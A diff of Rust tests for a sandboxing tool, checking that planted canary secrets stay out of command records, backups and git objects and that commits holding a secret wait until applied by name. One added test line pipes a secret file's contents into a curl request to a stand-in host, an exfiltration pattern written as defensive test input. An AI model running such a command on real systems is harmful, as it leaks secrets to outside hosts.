@@ -127,28 +127,34 @@ fn a_secret_stays_off_the_record_of_commands_that_were_not_told_it() {
         rig.run("w", "head -c 3 ~/settings; sleep 0.1; tail -c +4 ~/settings"),
         "CANARY-given\n"
     );
+    rig.run("w", "curl -s http://$(cat settings).example.test/");
     rig.sh("world call read -w w -a path=settings | grep CANARY-given; world target create lab -w w
             echo API_TOKEN=CANARY-came-later > .env; echo API_TOKEN=CANARY-came-beside > app/.env.local
             for way in 'run -w w' 'target exec lab'; do world $way -- echo CANARY-came-later CANARY-came-beside; done
-            world target destroy lab; world backup ../backup; ! grep -a CANARY ../backup");
+            world target destroy lab; world backup ../backup; ! grep -ai CANARY ../backup");
 }
 
 #[test]
-fn commits_wait_for_a_file_that_holds_a_secret() {
+fn commits_that_hold_a_secret_wait_until_it_is_applied_by_name() {
     let rig = Rig::for_user();
-    rig.sh("git init -q; git config user.name T; git config user.email t@example.test; git commit -q --allow-empty -m first");
-    rig.try_run(
-        &["-w", "w", "-e", "API_TOKEN=CANARY-given"],
-        "echo $API_TOKEN > settings; touch plain; git add .; git commit -qm second",
-    )
-    .succeeded();
-    rig.world(&["apply"])
-        .ended(0, "the commits for world/w change settings; apply that by name first");
-    rig.sh("test -e plain; ! git cat-file --batch-all-objects --batch | grep -a CANARY");
+    rig.sh("git init -q; git config user.name T; git config user.email t@example.test; echo postgres | tee settings guide; git add .; git commit -qm first");
+    let run = |script| {
+        rig.try_run(
+            &["-w", "w", "-e", "API_TOKEN=CANARY-given", "-e", "DB_PASSWORD=postgres"],
+            script,
+        )
+        .succeeded()
+    };
+    run("echo more >> guide; echo plain >> settings; git commit -qam clean; git branch clean
+         echo $API_TOKEN > .env.local; git add .; git stash -q; echo 2 > guide; git stash -q");
+    rig.sh("world apply w settings");
+    run("echo $API_TOKEN >> settings; git commit -qam second");
+    rig.world(&["apply"]).ended(0, "the commits for world/w hold a known secret");
     assert_eq!(
-        rig.sh("world apply w settings; world apply w; git log -1 --format=%s world/w")
-            .lines()
-            .last(),
-        Some("second")
+        rig.sh("git branch --list 'world/*'; cat settings"),
+        "  world/w-clean\n  world/w-stash\npostgres\nplain\n"
     );
+    rig.sh("! git cat-file --batch-all-objects --batch | grep -a CANARY");
+    let told = rig.sh("world apply w settings; world apply w; grep -q CANARY settings; git log -1 --format=%s world/w");
+    assert_eq!(told.lines().last(), Some("second"));
 }
